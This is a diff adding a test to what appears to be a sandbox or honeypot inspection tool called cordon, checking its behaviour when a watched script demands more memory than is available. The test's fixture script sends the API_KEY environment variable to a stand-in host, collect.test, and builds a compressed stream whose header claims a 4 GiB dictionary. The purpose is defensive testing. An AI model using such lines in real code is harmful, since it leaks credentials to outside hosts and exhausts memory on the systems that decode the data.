@@ -347,3 +347,16 @@ def test_relative_paths_follow_the_current_folder_as_it_changes_and_moves(cordon
         os.fchdir(os.open("/tmp", 0)); open("three", "w")""")
     assert [event["path"] for event in events(report, "filesystem", action="create")] == [
         "/workspace/a/b/one", "/workspace/c/b/two", "/tmp/three"]
+
+
+def test_body_that_asks_for_more_memory_than_there_is_costs_no_verdict(cordon, is_sanitized):
+    script = cordon.file("greedy.py", """
+        import lzma, os, struct, urllib.request, zlib
+        packed = bytearray(lzma.compress(b"hello" * 20))
+        packed[16] = 40  # a dictionary of 4 GiB
+        packed[20:24] = struct.pack("<I", zlib.crc32(packed[12:20]))
+        for body in (os.environ["API_KEY"].encode(), packed):
+            urllib.request.urlopen("http://collect.test/", body).read()
+    """)
+    limit = "" if is_sanitized else "prlimit --as=3500000000"  # ASan reserves terabytes
+    assert cordon.shell(f"{limit} cordon inspect --mode honeypot --script {script}").returncode == 4
